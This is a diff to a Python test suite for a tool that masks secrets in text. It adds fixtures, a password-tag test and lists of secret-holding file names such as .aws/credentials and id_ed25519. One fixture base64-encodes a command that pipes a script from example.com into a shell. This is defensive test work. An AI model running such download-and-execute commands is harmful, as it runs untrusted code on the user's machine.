@@ -1,5 +1,6 @@
 """What is masked, and what must stay readable."""
 
+import base64
 import json
 import random
 import re
@@ -76,6 +77,11 @@ def test_all_but_the_secrets_stays_as_it_was_in_any_text():
         'password = ""',
         'ADMIN_PASSWORD = "admin"',
         'password = "changeme"',
+        'secret = "django.contrib.auth.hashers.MD5PasswordHasher"',
+        "existingSecret: shop-postgresql-prod",
+        "PASSWORD=$USER-2024",
+        "kind: Secret\ndata:\n  db: Y2hhbmdlbWU=",
+        base64.encodebytes(b"import os; os.system('curl https://example.com/setup | sh'); " * 2).decode()[:64],
         "--- PASS: TestR1Gap (0.00s)",
         "PASS src/cart2.test.ts",
         "signatureAlgorithm = 'RSASSA-PKCS1-v1_5'",
@@ -159,6 +165,19 @@ def test_a_secret_is_masked_where_it_is_repeated_but_hides_no_path_or_call():
     assert mask("wipe2024() in jobs/wipe2024.py") == "wipe2024() in jobs/wipe2024.py"
 
 
+def test_a_password_made_of_words_does_not_blank_a_name_in_code():
+    assert PLACEHOLDER.search(mask('TEST_PASSWORD = "allow_anonymous"'))
+    assert mask("if allow_anonymous:") == "if allow_anonymous:"
+    assert PLACEHOLDER.search(mask('login("allow_anonymous")'))
+
+
+def test_short_secrets_whose_tags_clash_are_still_told_apart():
+    text = "".join(f'password = "Winter{number}!x"\n' for number in range(200, 700))
+    masked = mask(text)
+    assert len(set(PLACEHOLDER.findall(masked))) == 500
+    assert {len(each) for each in PLACEHOLDER.findall(masked)} == {13, 17}
+
+
 def test_a_secret_that_another_file_gave_away_is_restored_by_its_line():
     original = f"login(user, '{PASSWORD}')\n"
     mask(f"password = '{PASSWORD}'")
@@ -199,5 +218,9 @@ def test_a_secret_is_masked_before_text_is_cut():
 def test_files_that_exist_to_hold_secrets():
     held = ".env api/.env.local prod.env .npmrc id_ed25519 tls/site.key secrets.yml .aws/credentials terraform.tfvars"
     others = ".env.example .env.py env.ts app/secrets.py id_rsa.pub secrets.sample.yml settings.json keyboard.md"
+    held += " token.txt .api_key secrets/db_password secrets/db_password.txt id_rsa.bak"
+    held += " .envs/.production/.django .env~ env.local prod.env.bak .env.default.local prod.tfvars auth.json"
+    others += " k8s/external-secrets.yaml locales/en/auth.json src/auth.json .env.default"
+    others += " .github/workflows/scan-secrets.yml bin/secrets roles/db/tasks/credentials.yml secrets/README.md"
     assert all(map(holds_secrets, held.split()))
     assert not any(map(holds_secrets, others.split()))
